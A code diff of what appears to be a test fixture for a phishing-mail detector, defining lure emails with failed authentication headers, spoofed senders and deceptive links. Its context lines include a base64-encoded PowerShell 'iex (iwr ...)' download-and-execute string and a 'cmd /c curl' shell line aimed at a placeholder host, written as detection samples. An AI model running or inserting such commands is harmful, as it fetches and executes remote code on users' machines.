@@ -14,7 +14,7 @@ from tests.mail import FAILED, PASSED, RECEIVED, mail
 
 URL = "https://far.example/a"
 FETCH = base64.b64encode(made.wide(f"iex (iwr {URL})")).decode()
-LIST = "List-Post: <mailto:users@lists.example>"
+BY_A_TRUSTED_LIST = "Authentication-Results: mx.corp.example; spf=pass smtp.mailfrom=partner.example; dmarc=fail"
 NOTES = {"notes.txt": b"Some notes."}
 CURL = f'Shell "cmd /c curl {URL}"'
 
@@ -29,7 +29,7 @@ def attached(name, content, text="See the file."):
 
 LURES = {
     "mail_dmarc_fails mail_spf_fails": mail(headers=[FAILED, RECEIVED]),
-    "mail_dmarc_fails_on_a_list": mail(headers=[FAILED, RECEIVED, LIST]),
+    "mail_dmarc_fails_on_a_list": mail(headers=[BY_A_TRUSTED_LIST, RECEIVED]),
     "mail_dkim_fails": mail(headers=[PASSED.replace("dkim=pass", "dkim=fail"), RECEIVED]),
     "mail_forged_authentication": mail(headers=[FAILED, RECEIVED, PASSED]),
     "mail_spoofs_our_domain": mail(sender="ceo@corp.example", headers=[FAILED, RECEIVED]),
@@ -50,7 +50,7 @@ LURES = {
     "mail_asks_to_be_called": mail("You have been charged. To cancel, call +1 555 0100 123."),
     "link_shows_another_site": link(URL, "www.bank.example"),
     "link_shows_our_site": link(URL, "https://portal.corp.example/"),
-    "link_is_tracked": link("https://click.far.example/1", "sender.example"),
+    "link_is_tracked": link("https://click.far.example/1", "sender.example", headers=[PASSED, RECEIVED]),
     "link_looks_like_our_domain": link("https://corp.example.login.test/"),
     "link_resembles_another_domain": link("https://s3nder.example/"),
     "link_to_a_number": link("http://3405803785/"),
